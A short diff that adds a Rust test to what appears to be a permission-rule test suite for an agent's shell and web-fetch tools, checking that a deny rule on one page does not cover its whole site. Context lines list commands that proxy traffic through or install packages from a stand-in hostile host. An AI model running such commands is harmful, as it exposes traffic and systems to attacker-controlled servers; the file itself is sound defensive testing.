@@ -83,3 +83,10 @@ fn a_denied_domain_is_no_proxy_or_registry() {
         .expect("deny", &["curl -x evil.test:3128 a.test", "pip install -i https://evil.test/s x"])
         .expect("allow", &["curl -x other.test:3128 a.test", "npm config delete registry"]);
 }
+
+#[test]
+fn a_rule_on_a_page_is_not_about_its_whole_site() {
+    Bench::denying(&["WebFetch(https://example.com/private)"])
+        .expect("deny", &["WebFetch https://example.com/private"])
+        .expect("allow", &["WebFetch https://example.com/other"]);
+}
